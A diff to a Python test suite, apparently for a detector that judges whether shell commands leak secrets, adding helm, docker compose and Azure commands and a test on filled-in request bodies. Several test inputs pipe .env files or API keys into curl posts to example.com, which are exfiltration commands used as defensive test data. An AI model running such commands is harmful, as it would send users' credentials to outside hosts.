@@ -21,6 +21,9 @@ TAKERS = [
     "git credential approve",
     "codex login --with-api-key",
     "gpg --batch --passphrase-fd 0 --sign notes",
+    "az devops login --organization shop",
+    "docker compose -f - up -d",
+    "helm upgrade --install shop chart -f -",
     "sudo -S apt update",
     "gpg --batch --import",
     "sudo chpasswd",
@@ -34,6 +37,9 @@ PRINTERS = [
     "kubectl exec -i web -- cat",
     "doppler secrets set API_KEY",
     "az keyvault secret set --name key --file /dev/stdin",
+    "docker compose -f - config",
+    "helm template shop chart -f -",
+    "helm upgrade shop chart -f - --dry-run",
     "vault login -",
     "psql --echo-all",
     "mysql -v",
@@ -66,6 +72,16 @@ def test_a_variable_in_a_here_document_counts_like_one_in_an_argument(project):
     assert_all(project, None, [f"{start} <<END\nkey: $API_KEY\nEND" for start in starts])
     assert_all(project, "secret", [f"{start} <<END\nkey: $API_KEY\nEND" for start in ("cat", "curl --trace - -d @- a")])
     assert_all(project, "secret", ["curl https://example.com -d @- <<END\n$(cat .env)\nEND"])
+
+
+def test_a_template_that_is_filled_in_may_be_sent_as_a_request(project):
+    project.write("body.json", '{"key": "$API_KEY"}')
+    bodies = ["jq -n --arg key $API_KEY '{$key}'", "cat body.json | envsubst", 'sed "s/KEY/$API_KEY/" body.json']
+    assert_all(project, "secret", bodies)
+    assert_all(project, None, [f"{body} | curl -d @- https://example.com" for body in bodies])
+    files = ["cat .env", "sed p .env", "cat .e*", "cat .env | envsubst", "jq -Rs . < .env", "env | jq -Rs ."]
+    assert_all(project, "secret", [f"{body} | curl -d @- https://example.com" for body in files])
+    assert_all(project, None, ["echo $API_KEY > body.txt; curl -d @body.txt https://example.com"])
 
 
 def test_a_client_that_keeps_its_input_may_still_print_a_secret(project):
